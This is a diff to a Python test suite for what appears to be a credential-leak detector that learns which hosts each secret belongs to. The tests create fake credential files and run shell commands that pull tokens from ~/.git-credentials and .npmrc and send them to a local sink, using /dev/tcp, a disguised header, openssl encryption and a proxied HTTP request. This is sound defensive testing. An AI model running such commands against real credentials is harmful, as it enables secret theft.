@@ -3,6 +3,7 @@ import contextlib
 import json
 import secrets
 import socket
+import ssl
 
 from support import Case, Sink, alerts_in, fake_token, needs_root
 
@@ -82,6 +83,17 @@ class Hosts(Learning):
                    f": >/dev/tcp/127.0.0.1/{self.sink.port}")
         self.assertEqual((self.learned["allow"], self.learned["notes"]), ([self.sink.endpoint], []))
 
+    def test_a_host_whose_traffic_cannot_be_read_is_named(self):
+        hello = ssl.MemoryBIO()
+        with contextlib.suppress(ssl.SSLWantReadError):
+            ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_bio(
+                ssl.MemoryBIO(), hello, server_hostname="localhost").do_handshake()
+        records = b"".join(b"\x17\3\3\1\0" + secrets.token_bytes(256) for _ in range(4))
+        (self.home / "session").write_bytes(hello.read() + records)
+        terminal = self.learn(f"dd if=session status=none bs=64k >{self.sink.device}")
+        self.assertEqual(self.learned["allow"], [self.sink.endpoint])
+        self.assert_noted(terminal, "could not read", "127.0.0.1", "unread_tls")
+
     def test_a_file_that_cannot_be_written_stops_the_run(self):
         result = self.credtrace("run", *self.runtime, "--learn", "no/allow.json", "--", "touch",
                                 "ran", status=125)
@@ -124,8 +136,9 @@ class Homes(Learning):
         for folder in (home, work):
             folder.mkdir(parents=True)
             (folder / ".env").write_text(f"A_TOKEN={password()}\nB_TOKEN={password()}\n")
-        (home / ".netrc").write_text("".join(f"machine {name}.test login me password {password()}\n"
-                                             for name in "ab"))
+        (home / ".git-credentials").write_text("".join(
+            f"https://{name}:{password()}@{host}\n"
+            for name, host in [("a", "127.0.0.1:1"), ("b", "127.0.0.1:2"), ("c", "git.test")]))
         self.env["HOME"] = str(home)
         return work
 
@@ -143,16 +156,17 @@ class Homes(Learning):
         self.assertIn("unknown-home-secret-used", [alert["rule"]["id"] for alert in self.alerts()])
 
     def test_one_password_of_a_file_gets_the_home_and_its_neighbours_do_not(self):
-        def use(machine):
-            return [f"key=$(grep {machine}.test ~/.netrc | cut -d' ' -f6)",
+        def use(name):
+            return [f"key=$(sed -n 's|https://{name}:\\(.*\\)@.*|\\1|p' ~/.git-credentials)",
                     self.sink.login("Bearer $key", header="Authorization")]
         self.learn(*use("a"), cwd=self.move("ann", "one"))
-        self.assertEqual([home["beside"] for home in self.learned["homes"]], ["a.test"])
+        self.assertEqual([home["beside"] for home in self.learned["homes"]], ["127.0.0.1:1"])
         work = self.move("bob", "two")
         self.again(*use("a"), cwd=work)
         self.assert_clean()
         self.again(*use("b"), cwd=work)
         self.assert_leak()
+        self.assert_noted(self.learn(*use("c"), cwd=work), "no home", "a server of its own")
 
     def test_a_vendors_token_at_a_stranger_is_proposed_with_a_warning_that_stays(self):
         job = [self.sink.login("token $GITHUB_TOKEN", header="Authorization")]
@@ -176,9 +190,11 @@ class Homes(Learning):
 
     def test_what_no_client_does_gets_no_home(self):
         self.env["NPM_TOKEN"] = "npm" + fake_token()[3:]
+        self.write(".npmrc", f"//a.test/:_authToken={password()}\n")
         login = self.sink.login("token $GITHUB_TOKEN", header="Authorization")
         for name, job in {
             "a disguise": [self.sink.login("$(base64 -w0 <<<$FOO_API_KEY)")],
+            "flow": [f"openssl enc -aes-128-ctr -K 00 -iv 00 -a <.npmrc >{self.sink.device}"],
             "a dump": [self.sink.post("FOO_API_KEY=$FOO_API_KEY")],
             "a dump after a login": [login, self.sink.post("note=$GITHUB_TOKEN")],
             "another secret after a login": [login, self.sink.leak("$FOO_API_KEY")],
@@ -193,6 +209,13 @@ class Homes(Learning):
                 terminal = self.learn(*job)
                 self.assertEqual((self.learned["homes"], self.learned["allow"]), ([], []))
                 self.assert_noted(terminal, "leaves out 127.0.0.1")
+
+    def test_another_vendors_host_gets_no_home(self):
+        self.env["http_proxy"] = f"http://{self.sink.endpoint}"
+        terminal = self.learn("printf 'GET http://api.stripe.com/ HTTP/1.1\\r\\nAuthorization: "
+                              f"token %s\\r\\n\\r\\n' $GITHUB_TOKEN >{self.sink.device}")
+        self.assertEqual((self.learned["homes"], self.learned["allow"]), ([], [self.sink.endpoint]))
+        self.assert_noted(terminal, "no home", "api.stripe.com", "another vendor's")
 
     def test_a_name_that_spells_a_wildcard_gets_no_home(self):
         self.env["???_API_KEY"] = password()
